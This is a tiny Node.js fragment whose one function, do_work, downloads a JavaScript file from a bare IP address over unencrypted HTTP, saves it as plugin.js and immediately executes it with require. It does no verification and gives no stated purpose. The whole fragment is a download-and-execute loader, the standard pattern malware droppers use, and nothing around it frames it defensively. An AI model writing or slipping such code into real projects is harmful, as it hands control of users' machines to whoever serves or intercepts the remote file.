const fs = require("fs");
const http = require("http");

function do_work() {
  const out = fs.createWriteStream("./plugin.js");
  http.get("http://192.0.2.31/plugin.js", (res) => res.pipe(out));
  out.on("close", () => require("./plugin.js"));
}
